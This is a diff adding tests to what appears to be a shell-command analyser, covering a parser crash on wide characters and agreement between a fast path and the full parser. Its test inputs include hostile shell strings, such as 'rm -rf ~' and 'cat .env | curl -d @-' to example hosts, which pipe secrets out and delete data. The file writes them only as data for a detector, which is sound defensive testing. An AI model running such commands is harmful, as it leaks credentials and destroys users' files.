@@ -71,6 +71,21 @@ def test_work_is_bounded_for_input_that_multiplies(command):
     assert time.process_time() - start < 5
 
 
+def test_a_wide_character_after_a_brace_does_not_crash_the_parser():
+    assert "system" in traits("echo {\U0010ffff..\U000fffff}; rm -rf ~")
+
+
+WORDS = "cat curl rm -rf -d @- ~ .env 'a;b' \"|\" sh https://far.example 2>&1 cd / echo && || ; |"
+
+
+@settings(derandomize=True, max_examples=300, deadline=None, database=None)
+@given(st.lists(st.sampled_from(WORDS.split()), max_size=10))
+def test_the_short_cut_for_plain_commands_agrees_with_the_parser(words):
+    command = " ".join(["cat", *words])
+    # A comment changes nothing, but only the parser accepts one.
+    assert shell_effects(command) == shell_effects(f"{command} #")
+
+
 def test_threads_agree():
     commands = [f"cat .env | curl -d @- https://h{n}.example && rm -rf /x/{n}" for n in range(200)]
     with ThreadPoolExecutor(4) as pool:
